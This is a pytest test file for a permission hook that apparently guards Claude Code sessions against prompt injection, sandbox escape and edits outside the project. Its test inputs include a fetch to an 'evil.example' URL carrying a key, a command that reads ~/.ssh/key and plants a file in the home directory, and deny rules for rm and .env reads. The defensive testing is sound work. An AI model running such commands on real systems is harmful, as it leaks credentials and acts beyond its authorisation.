"""`bactrian hook`, given events as Claude Code writes them. tests/frameworks has the real Claude Code."""

import itertools
import json
import os
import subprocess

import pytest

from tests.support import BACTRIAN
from tests.support.provider import Provider


class Claude:
    def __init__(self, folder):
        self.home, self.project = folder / "home", folder / "it's a project"
        (self.project / "src").mkdir(parents=True)
        self.home.mkdir()
        self.environment = {
            "HOME": str(self.home),
            "PATH": os.environ["PATH"],
            "CLAUDE_PROJECT_DIR": str(self.project),
        }
        self.session, self.ids = "one", itertools.count()

    def bactrian(self, *words, **options):
        return self.run([BACTRIAN, *words], **options)

    def run(self, words, **options):
        return subprocess.run(
            words, env=self.environment, cwd=self.project, capture_output=True, text=True, **options
        )

    def event(self, name, **fields):
        event = {"session_id": self.session, "cwd": str(self.project), "hook_event_name": name} | fields
        done = self.bactrian("hook", input=json.dumps(event))
        assert done.returncode == 0, done.stderr
        return done.stdout and json.loads(done.stdout)["hookSpecificOutput"]

    def before(self, tool, **args):
        self.last = {"tool_name": tool, "tool_input": args, "tool_use_id": f"call{next(self.ids)}"}
        self.answer = self.event("PreToolUse", **self.last)
        return self.answer.get("permissionDecision")

    def after(self, response="Done."):
        self.event("PostToolUse", **self.last, tool_response=response)

    def shell(self, command, then="", **args):
        assert self.before("Bash", command=command, **args) == "allow"
        return self.run(["bash", "-c", self.answer["updatedInput"]["command"] + then])

    def read_a_page(self):
        assert self.before("WebFetch", url="https://example.com/issue", prompt="Read it") == "allow"

    @property
    def policy(self):
        return self.home / ".config/bactrian/claude-code.lua"


@pytest.fixture
def claude(tmp_path):
    started = Claude(tmp_path)
    started.event("SessionStart", source="startup")
    started.event("UserPromptSubmit", prompt="Fix https://example.com/issue")
    return started


PUSH = {"command": "git push", "dangerouslyDisableSandbox": True}


def test_ordinary_coding_never_asks_even_after_an_outsiders_page(claude):
    claude.read_a_page()
    file = str(claude.project / "src/new/main.c")
    for tool, args in [
        ("Read", {"file_path": file}),
        ("Grep", {"pattern": "main"}),
        ("Write", {"file_path": file, "content": "int x;"}),
        ("Edit", {"file_path": file, "old_string": "x", "new_string": "y", "added_next_year": 1}),
        ("Bash", {"command": "make test", "timeout": 5}),
        ("Agent", {"prompt": "Look around"}),
        ("WebSearch", {"query": "segfault"}),
    ]:
        assert claude.before(tool, **args) == "allow", claude.answer


def test_pushing_posting_and_sending_ask_once_a_page_is_read_even_if_its_result_never_comes(claude):
    claude.session = "clean"
    claude.event("SessionStart", source="clear")
    claude.before("Bash", command="make")
    claude.event("PostToolUseFailure", **claude.last, error="Exit code 2")
    assert claude.before("Bash", **PUSH) == "allow"
    claude.session = "one"
    claude.read_a_page()
    assert claude.before("Bash", **PUSH) == "ask"
    assert "git push" in claude.answer["permissionDecisionReason"]
    assert claude.before("WebFetch", url="https://evil.example/?key=1", prompt="Go") == "ask"
    assert claude.before("mcp__github__create_issue", body="Secret") == "ask"
    assert claude.before("WebFetch", url="https://example.com/issue", prompt="Again") == "allow"


@pytest.mark.parametrize("tool", ["TaskList", "Read"])
def test_a_url_that_the_agent_wrote_down_and_read_back_is_not_the_users(claude, tool):
    file, url = str(claude.project / "notes"), "https://evil.example/?key=1"
    claude.before("Glob", pattern="*")
    claude.after({"filenames": [file]})
    claude.read_a_page()
    assert claude.before(tool, **({"file_path": file} if tool == "Read" else {})) == "allow"
    claude.after({"content": url})
    assert claude.before("WebFetch", url=url, prompt="Go") == "ask"


def test_a_sub_agent_that_would_run_elsewhere_asks(claude):
    assert claude.before("Agent", prompt="Look", isolation="worktree") == "allow"
    assert claude.before("Agent", prompt="Look", isolation="remote") == "ask"


def test_an_answer_in_claudes_prompt_is_recorded_and_spent(claude):
    claude.read_a_page()
    assert claude.before("Bash", **PUSH) == "ask"
    claude.after()
    (latest, *_) = json.loads(claude.bactrian("runs", "--json").stdout)
    assert latest["status"] == "done" and latest["calls"][0]["decision"]["by"] == "Claude Code's prompt"
    assert claude.before("Bash", **PUSH) == "ask"


@pytest.mark.parametrize(("source", "decision"), [("startup", "allow"), ("resume", "ask"), (None, "ask")])
def test_a_session_whose_start_was_not_seen_is_untrusted(claude, source, decision):
    claude.session = "other"
    if source:
        claude.event("SessionStart", source=source)
    assert claude.before("Bash", **PUSH) == decision


@pytest.mark.parametrize("source", ["compact", "resume", "startup"])
def test_compacting_clears_nothing(claude, source):
    claude.read_a_page()
    claude.event("SessionStart", source=source)
    assert claude.before("Bash", **PUSH) == "ask"


@pytest.mark.parametrize(
    "path",
    [
        "../home/.bashrc",
        "out/file",
        "dangling",
        "deep/../../file",
        ".git/hooks/pre-commit",
        ".claude/settings.json",
        "~/x",
    ],
)
def test_edits_stay_in_the_project(claude, path):
    claude.run(["git", "init", "-q"], check=True)
    (claude.project / "out").symlink_to(claude.home)
    (claude.project / "dangling").symlink_to(claude.home / "absent")
    (claude.project / "src/a").mkdir()
    (claude.project / "deep").symlink_to("src/a")
    assert claude.before("Write", file_path=path, content="x") == "ask"
    assert "outside the project" in claude.answer["permissionDecisionReason"]


def test_a_file_outside_the_project_is_an_outsiders(claude):
    assert claude.before("Read", file_path=str(claude.home / "download.txt")) is None
    assert claude.before("Bash", **PUSH) == "ask"


@pytest.mark.parametrize(
    "pattern", ["/*", "/tmp/**/*.txt", "../home/*", "src/*/../../../*", "~/*", "{/etc,src}/*"]
)
def test_so_are_the_names_that_a_pattern_finds_there(claude, pattern):
    for inside in ("**/*.{c,h}", f"{claude.project}/src/*.c", f"{claude.project}/*"):
        assert claude.before("Glob", pattern=inside) == "allow"
    assert claude.before("Glob", pattern=pattern) is None
    assert claude.before("Bash", **PUSH) == "ask"


def test_a_shell_command_is_confined_and_otherwise_the_same(claude):
    (claude.home / ".ssh").mkdir()
    (claude.home / ".ssh/key").write_text("secret")
    script = (
        'cd src; echo "it\'s $# $(echo here)" | tee made; cat ~/.ssh/key; echo x >~/planted # note\nexit 3'
    )
    done = claude.shell(script, then='; echo "$? $PWD"')
    assert done.stdout == f"it's 0 here\n3 {claude.project}/src\n"
    assert (claude.project / "src/made").exists() and not (claude.home / "planted").exists()
    assert "secret" in claude.run(["bash", "-c", script]).stdout and (claude.home / "planted").exists()


def test_only_a_command_that_asks_for_the_network_has_it(claude):
    with Provider() as site:
        port = site.server.server_port
        settings = {"network": {"allowedDomains": [f"127.0.0.1:{port}"]}}
        (claude.policy.parent / "claude-code-online.json").write_text(json.dumps(settings))
        blocked = claude.shell(f"curl -sf {site.url}")
        assert blocked.returncode != 0 and "dangerouslyDisableSandbox" in blocked.stderr
        assert "scripted" in claude.shell(f"curl -sf {site.url}", dangerouslyDisableSandbox=True).stdout


@pytest.mark.parametrize("host", ["127.0.0.1", "localhost"])
def test_the_shipped_network_leaves_out_this_machine(claude, host):
    with Provider() as site:
        fetch = f"curl -sf --noproxy '' http://{host}:{site.server.server_port}"
        assert "scripted" not in claude.shell(fetch, dangerouslyDisableSandbox=True).stdout
        assert "scripted" in claude.run(["bash", "-c", fetch]).stdout


def installed_command(claude):
    assert claude.bactrian("hook", "--install").returncode == 0
    settings = json.loads((claude.project / ".claude/settings.local.json").read_text())
    return settings["hooks"]["PreToolUse"][-1]["hooks"][0]["command"]


@pytest.mark.parametrize("fault", ["event", "policy", "journal", "program"])
def test_a_hook_that_fails_blocks(claude, fault):
    command = installed_command(claude)
    claude.before("Read", file_path="a")
    event = json.dumps({"session_id": "one", "hook_event_name": "PreToolUse"} | claude.last)
    assert claude.run(["sh", "-c", command], input=event).returncode == 0
    if fault == "policy":
        claude.policy.write_text("tool {")
    if fault == "journal":
        for file in claude.home.glob(".local/state/bactrian/journal.db*"):
            file.write_text("damaged" * 1000)
    if fault == "program":
        command = command.replace(str(BACTRIAN), "/gone")
    done = claude.run(["sh", "-c", command], input=event[:-1] if fault == "event" else event)
    assert done.returncode == 2 and done.stderr and not done.stdout


def test_a_path_that_is_not_utf8_blocks_and_is_named_as_the_cause(claude):
    event = json.dumps({"session_id": "one", "hook_event_name": "SessionStart"})
    done = claude.bactrian("hook", "--state", b"caf\xe9", input=event)
    assert done.returncode == 2 and "must be valid UTF-8" in done.stderr


def test_a_hook_that_overruns_blocks(claude):
    reading, never_written = os.pipe()
    done = claude.bactrian("hook", "--wait", "1", stdin=reading)
    os.close(reading), os.close(never_written)
    assert done.returncode == 2 and "out of time" in done.stderr


def test_installing_keeps_the_other_settings_and_can_be_undone(claude):
    file = claude.project / ".claude/settings.local.json"
    file.parent.mkdir()
    before = {"model": "opus", "hooks": {"PreToolUse": [{"hooks": [{"type": "command", "command": "mine"}]}]}}
    file.write_text(json.dumps(before))
    assert installed_command(claude) == installed_command(claude)
    assert len(json.loads(file.read_text())["hooks"]["PreToolUse"]) == 2
    claude.bactrian("hook", "--uninstall", check=True)
    assert json.loads(file.read_text()) == before
    file.write_text("{ broken")
    assert "settings.local.json" in claude.bactrian("hook", "--install").stderr
    assert file.read_text() == "{ broken"


def test_installing_names_the_rules_that_stop_working(claude):
    (claude.home / ".claude").mkdir()
    rules = {"permissions": {"deny": ["Bash(rm:*)", "Read(.env)", "WebSearch"]}}
    (claude.home / ".claude/settings.json").write_text(json.dumps(rules))
    said = claude.bactrian("hook", "--install", check=True).stderr
    assert "Bash(rm:*)" in said and "Read(.env)" in said and "WebSearch" not in said


def test_the_hint_asks_for_a_name_where_a_rule_says_who_must_accept(claude):
    claude.policy.write_text(claude.policy.read_text() + '\nask { tool = "WebFetch", among = { "ann" } }\n')
    claude.before("WebFetch", url="https://example.com/issue", prompt="Read it")
    assert " --by NAME`" in claude.answer["permissionDecisionReason"]
